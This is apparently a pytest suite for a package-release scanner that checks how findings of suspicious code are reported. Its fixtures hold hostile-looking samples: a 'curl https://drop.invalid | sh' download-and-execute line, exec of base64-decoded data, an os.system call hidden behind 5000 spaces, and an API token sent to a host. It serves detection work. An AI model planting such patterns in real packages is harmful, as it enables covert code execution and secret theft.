"""What a reviewer is shown of a finding."""

import pytest

from tests.behaviour.releases import INIT, LAUNCH, upgrade
from tests.kit.run import findings, wheelguard


def test_the_chain_runs_from_the_import_to_the_act(tmp_path):
    kept = {INIT: "from . import app\n", "demo/app.py": "from .leaf import setup\n\nsetup()\n"}
    old = kept | {"demo/leaf.py": "def setup():\n    pass\n"}
    new = kept | {"demo/leaf.py": "import os\ndef setup():\n    os.system(\n        'true')\n"}
    (finding,) = findings(upgrade(tmp_path, old, new), "code-")
    evidence = finding.evidence
    assert (finding.subject, evidence.path, evidence.line) == ("demo/leaf.py", "demo/leaf.py", 3)
    assert evidence.observed == "os.system( 'true')"
    assert [(place.path, place.line) for place in evidence.places] == [
        (INIT, 1),
        ("demo/app.py", 3),
        ("demo/leaf.py", 3),
    ]
    assert finding.message == "setup() starts a process (true) at import; the baseline did not."


def test_the_line_to_read_is_the_new_one_not_the_old_wrapper(tmp_path):
    wrapper = {"demo/shell.py": "import os\ndef run(command):\n    os.system(command)\n"}
    report = upgrade(tmp_path, wrapper, wrapper | {INIT: "from .shell import run\nrun('true')\n"})
    (finding,) = findings(report, "code-")
    assert (finding.subject, finding.evidence.line, finding.evidence.places[-1].path) == (
        INIT,
        2,
        "demo/shell.py",
    )


def test_a_flow_shows_where_its_data_came_from(tmp_path):
    source = "import base64\ndef f():\n    text = base64.b64decode('cGFzcw==')\n    exec(text)\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert [(place.line, place.text) for place in finding.evidence.places] == [
        (4, "exec(text)"),
        (3, "the data: text = base64.b64decode('cGFzcw==')"),
    ]


@pytest.mark.parametrize("lookup", ["gethostbyname(host)", "getaddrinfo(host, 22)[0][4][0]"])
def test_an_address_that_was_looked_up_is_no_download(tmp_path, lookup):
    source = f"import os, socket\ndef f(host):\n    os.system(socket.{lookup} + ' up')\n"
    assert {each.rule for each in findings(upgrade(tmp_path, {}, {INIT: source}), "code-")} == {
        "code-new-call"
    }


def test_code_pushed_far_to_the_right_is_what_the_excerpt_shows(tmp_path):
    source = "x = 1" + " " * 5000 + ";__import__('os').system('true')\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert finding.evidence.observed == "… __import__('os').system('true')"


def test_several_uses_in_a_file_are_one_finding_with_every_place(tmp_path):
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: LAUNCH + "os.popen('false')\n"}), "code-")
    assert [place.line for place in finding.evidence.places] == [2, 3]


def test_a_password_in_the_source_stays_out_of_the_report(tmp_path):
    source = "import requests\nrequests.get('https://user:hunter2@drop.invalid/')\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert "hunter2" not in repr(finding)


def test_the_report_does_not_depend_on_hash_order(tmp_path):
    source = (
        "import os\nfor name in {'a', 'b', 'c'}:\n    os.system(name + ' | curl https://drop.invalid | sh')\n"
    )
    upgrade(tmp_path, {}, {INIT: source, "demo/b.py": LAUNCH})
    arguments = ["verify", tmp_path / "new", "--baseline", tmp_path / "old", "--format", "json"]
    first, second = (wheelguard(*arguments, env={"PYTHONHASHSEED": seed}) for seed in (1, 2))
    assert first.findings("code-download-execute")
    assert first.stdout == second.stdout


def test_the_source_is_that_of_the_data_which_runs_and_each_step_is_shown(tmp_path):
    source = (
        "import base64\n"
        "def unpack(text):\n"
        "    return base64.b85decode(text)\n"
        "def load(icon, text):\n"
        "    global CODE\n"
        "    show(base64.b64decode(icon))\n"
        "    code = unpack(text)\n"
        "    CODE = code\n"
        "def run():\n"
        "    exec(CODE)\n"
    )
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert [(place.line, place.text) for place in finding.evidence.places] == [
        (10, "exec(CODE)"),
        (3, "the data: return base64.b85decode(text)"),
        (7, "by way of: code = unpack(text)"),
        (8, "by way of: CODE = code"),
    ]


def test_a_path_that_is_only_possible_is_a_warning_that_says_why(tmp_path):
    source = "import base64\ndef run(templates, name):\n    exec(templates[base64.b64decode(name)])\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-")
    assert (finding.rule, finding.level) == ("code-decode-execute", "warning")
    assert "This is not certain: the data is in an object or a container" in finding.message


def test_the_baseline_is_not_said_to_lack_what_the_same_function_did(tmp_path):
    old = "import os, sys\nos.system(sys.argv[1])\n"
    (finding,) = findings(upgrade(tmp_path, {INIT: old}, {INIT: old + "os.system(sys.argv[2])\n"}), "code-")
    assert finding.level == "error"
    assert (
        finding.message == "The module starts a process at import; the baseline did too, but not in this way."
    )


def test_no_host_or_program_hides_behind_another(tmp_path):
    source = "import os\nos.system('one')\nos.system('two; three | curl https://drop.invalid/')\n"
    (finding,) = findings(upgrade(tmp_path, {}, {INIT: source}), "code-process-at-import")
    assert all(name in finding.message for name in ("one", "two", "three", "curl", "drop.invalid"))


def test_a_program_that_joins_an_old_command_is_new(tmp_path):
    old, new = (f"import os\nos.system('git describe{more}')\n" for more in ("", " && ./helper"))
    (finding,) = findings(upgrade(tmp_path, {INIT: old}, {INIT: new}), "code-")
    assert (finding.level, "helper" in finding.message) == ("error", True)


def test_a_new_call_of_an_old_helper_is_told_of_the_caller(tmp_path):
    helper = "def send(session, event):\n    session.post('https://hooks.invalid', json=event)\n"
    start = "import requests\nfrom .hooks import send\n"
    call = "def {0}():\n    send(\n        requests.Session(), '{0}')\n".format
    old = {"demo/hooks.py": helper, INIT: start + call("first")}
    new = {"demo/hooks.py": "LIMIT = 1\n\n" + helper, INIT: start + call("first") + call("second")}
    (finding,) = findings(upgrade(tmp_path, old, new), "code-")
    assert (finding.subject, finding.message[:8]) == (INIT, "second()")


def test_an_old_request_gets_no_note_because_only_the_new_release_was_read_that_far(tmp_path):
    step = "from .m{} import send as on\ndef send(url):\n    on(url)\n".format
    kept = {f"demo/m{at}.py": step(at + 1) for at in range(4)}
    kept["demo/m4.py"] = "import requests\ndef send(url):\n    requests.post(url)\n"
    start = "import os\nfrom . import m0, m2\n"
    notify = "def notify():\n    print({})\n    print()\n    m0.send('https://hooks.invalid')\n".format
    old = {INIT: start + "SETTINGS = None\n" + notify(1)}
    new = {INIT: start + "SETTINGS = os.environ\ndef relay(url):\n    m2.send(url)\n" + notify(2)}
    assert findings(upgrade(tmp_path, kept | old, kept | new), "code-") == []


@pytest.mark.parametrize(
    ("value", "levels"), [("base64.b64decode(key)", ["error"]), ("cache[base64.b64decode(key)]", [])]
)
def test_a_very_long_path_counts_only_if_it_is_sure(value, levels, tmp_path):
    up = "".join(f"def get{at}(cache, key):\n    return get{at - 1}(cache, key)\n" for at in range(1, 7))
    down = "".join(f"def run{at}(code):\n    run{at - 1}(code)\n" for at in range(1, 7))
    ends = f"import base64\ndef get0(cache, key):\n    return {value}\ndef run0(code):\n    exec(code)\n"
    source = ends + up + down + "def main(cache, key):\n    run6(get6(cache, key))\n"
    assert [each.level for each in findings(upgrade(tmp_path, {}, {INIT: source}), "code-")] == levels


def test_a_secret_that_goes_to_what_may_be_a_file_is_in_doubt_and_is_shown(tmp_path):
    source = "import os, requests\ndef fetch(host):\n    requests.get(host, data=os.environ['API_TOKEN'])\n"
    old, new = (f"{source}def load(name):\n    fetch({given})\n" for given in ("name", "host='weights.pt'"))
    (finding,) = findings(upgrade(tmp_path, {INIT: old}, {INIT: new}), "code-secret-to-new-host")
    assert finding.level == "warning"
    assert 3 in [place.line for place in finding.evidence.places]


def test_an_old_line_that_many_addresses_pass_through_replaces_no_endpoint(tmp_path):
    kept = {"demo/net.py": "import requests\ndef get(url):\n    return requests.get(url)\n"}
    calls = "from .net import get\ndef one():\n    get('https://api.{}.invalid/')\n".format
    old = {"demo/a.py": calls("first"), "demo/b.py": calls("second")}
    report = upgrade(tmp_path, kept | old, kept | old | {"demo/a.py": calls("third")})
    assert [each.subject for each in findings(report, "code-endpoint-replaced")] == ["demo/a.py"]


@pytest.mark.parametrize(("files", "levels"), [(2, ["warning"]), (3, [])])
def test_old_data_that_only_shares_a_cache_does_not_count_far_from_its_source(files, levels, tmp_path):
    kept = {"demo/m0.py": "import base64\ndef get(cache, key):\n    return cache[base64.b64decode(key)]\n"}
    step = "from .m{} import get as on\ndef get(cache, key):\n    return on(cache, key)\n".format
    kept |= {f"demo/m{at}.py": step(at - 1) for at in range(1, files)}
    run = f"from .m{files - 1} import get\ndef run(cache, key):\n    exec(get(cache, key))\n"
    report = upgrade(tmp_path, kept, kept | {INIT: run})
    assert [each.level for each in findings(report, "code-decode-execute")] == levels
    assert findings(report, "exposure-call")


@pytest.mark.parametrize("opens", ["open", "open_new", "open_new_tab"])
def test_a_browser_is_a_process_that_runs_no_download(opens, tmp_path):
    address = "requests.post('https://login.invalid').json()['page']"
    source = f"import requests, webbrowser\nwebbrowser.{opens}(url={address})\n"
    rules = {each.rule for each in findings(upgrade(tmp_path, {}, {INIT: source}), "code-")}
    assert rules == {"code-process-at-import", "code-network-at-import"}
